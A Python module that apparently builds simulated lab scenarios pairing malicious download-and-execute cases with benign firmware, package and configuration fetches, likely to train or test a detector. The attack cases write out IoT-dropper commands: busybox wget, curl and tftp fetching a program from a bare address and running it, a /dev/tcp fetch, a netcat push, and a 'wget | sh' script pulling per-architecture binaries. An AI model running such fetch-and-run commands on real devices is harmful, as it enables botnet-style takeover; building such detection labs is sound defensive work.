"""A device fetches a program from a bare address; and updates, packages and configuration files."""

from simulation.lab.host import Host
from simulation.lab.network import Lab
from simulation.lab.recipe import attack, ordinary
from simulation.lab.services import DNSMASQ, named, web_server
from simulation.lab.stand_ins import GREETING, build_program

_CONTROL = "Package: hello\nVersion: 1.0\nArchitecture: all\nMaintainer: nobody\nDescription: greets\n"


def _fetch(lab: Lab, command: str, port: int = 80) -> None:
    name = build_program(lab, lab.stranger)
    lab.stranger.serve(f"busybox httpd -f -p {port} -h /www", port)
    _run_fetched(lab, command.format(url=f"http://{lab.stranger.ip}:{port}/{name}"))


def _run_fetched(lab: Lab, command: str) -> None:
    lab.device.run(f"cd /tmp; {command}; chmod +x got; ./got", GREETING)


def _tftp_server(host: Host) -> None:
    host.serve(f"{DNSMASQ} --port=0 --enable-tftp --tftp-root=/www", 69)


def _update_server(lab: Lab, file: str) -> str:
    """The device asks for the newest version. Returns the address of the file."""
    lab.cloud.write("/www/latest.json", f'{{"version": "2.{lab.chance.randrange(30)}", "file": "{file}"}}')
    web_server(lab.cloud)
    site = f"http://{named(lab, lab.cloud, lab.chance.choice(['update', 'fw', 'dl']))}"
    lab.device.run(f"curl -sf {site}/latest.json")
    lab.pause()
    return f"{site}/{file}"


@attack("download")
def fetch_busybox_wget(lab: Lab) -> None:
    """BusyBox's wget fetches a program from a bare address."""
    _fetch(lab, "busybox wget -O got {url}")


@attack("download")
def fetch_wget(lab: Lab) -> None:
    """GNU Wget fetches a program from a bare address and a high port."""
    _fetch(lab, "wget -O got {url}", lab.port())


@attack("download")
def fetch_curl(lab: Lab) -> None:
    """curl fetches a program from a bare address."""
    _fetch(lab, "curl -o got {url}")


@attack("download")
def fetch_tftp(lab: Lab) -> None:
    """TFTP fetches a program from outside."""
    name = build_program(lab, lab.stranger)
    _tftp_server(lab.stranger)
    _run_fetched(lab, f"busybox tftp -g -l got -r {name} {lab.stranger.ip}")


@attack("download")
def fetch_raw_socket(lab: Lab) -> None:
    """A program arrives on a bare TCP connection that the device opened."""
    name, port = build_program(lab, lab.stranger), lab.port()
    lab.stranger.serve(f"socat -u file:/www/{name} tcp-listen:{port}", port)
    _run_fetched(lab, f"cat < /dev/tcp/{lab.stranger.ip}/{port} > got")


@attack("download")
def push_raw_socket(lab: Lab) -> None:
    """A program is pushed to netcat, which listens on the device."""
    name, port = build_program(lab, lab.stranger), lab.port()
    listener = lab.device.serve(f"nc -l -p {port} > /tmp/got", port)
    lab.stranger.run(f"socat -u file:/www/{name} tcp:{lab.device.ip}:{port}")
    listener.wait()
    _run_fetched(lab, "true")


@attack("download")
def fetch_script(lab: Lab) -> None:
    """A script from a bare address is piped to sh, and fetches a program for each processor."""
    name, site = build_program(lab, lab.stranger), f"http://{lab.stranger.ip}"
    kinds = lab.chance.sample(["arm", "arm7", "mips", "mpsl", "x86"], 2)
    lab.stranger.run("; ".join(f"cp /www/{name} /www/{name}.{kind}" for kind in kinds))
    lines = (f"cd /tmp; busybox wget {site}/{name}.{kind} -O got; chmod 777 got; ./got\n" for kind in kinds)
    lab.stranger.write("/www/get.sh", f"#!/bin/sh\n{''.join(lines)}")
    web_server(lab.stranger)
    lab.device.run(f"busybox wget -O - {site}/get.sh | sh", GREETING)


@ordinary
def firmware_archive(lab: Lab) -> None:
    """A device fetches a firmware archive from its maker's named host."""
    lab.cloud.run(f"tar -czf /www/firmware.tar.gz -C /srv {build_program(lab, lab.cloud, '/srv')}")
    lab.device.run(f"busybox wget -O /tmp/got {_update_server(lab, 'firmware.tar.gz')}")


@ordinary
def firmware_program(lab: Lab) -> None:
    """A device fetches a plain program from its maker's named host."""
    _run_fetched(lab, f"curl -o got {_update_server(lab, build_program(lab, lab.cloud))}")


@ordinary
def firmware_from_inside(lab: Lab) -> None:
    """A device fetches a firmware archive from the owner's laptop, by its address."""
    lab.laptop.run(f"tar -czf /www/firmware.bin -C /srv {build_program(lab, lab.laptop, '/srv')}")
    web_server(lab.laptop, 8000)
    lab.device.run(f"busybox wget -O /tmp/got http://{lab.laptop.ip}:8000/firmware.bin")


@ordinary
def package_download(lab: Lab) -> None:
    """APT fetches a package from a named mirror."""
    build_program(lab, lab.cloud, "/srv")
    lab.cloud.write("/srv/DEBIAN/control", _CONTROL)
    lab.cloud.run("mkdir /www/pool; dpkg-deb --build /srv /www/pool/hello_1.0_all.deb")
    web_server(lab.cloud)
    lab.device.write("/etc/apt/apt.conf", 'APT::System "Debian dpkg interface";\n')
    url = f"http://{named(lab, lab.cloud, 'deb')}/pool/hello_1.0_all.deb"
    lab.device.run(f"/usr/lib/apt/apt-helper download-file {url} /tmp/hello.deb")


@ordinary
def tftp_configuration(lab: Lab) -> None:
    """A device fetches its configuration by TFTP from the router, after asking for a file that is missing."""
    lines = (f"line{number}.name = {lab.word()}\n" for number in range(lab.chance.randrange(40, 120)))
    lab.router.write("/www/default.cfg", "".join(lines))
    _tftp_server(lab.router)
    lab.device.run(f"for f in {lab.device.name} default; do busybox tftp -g -r $f.cfg {lab.router.ip}; done")
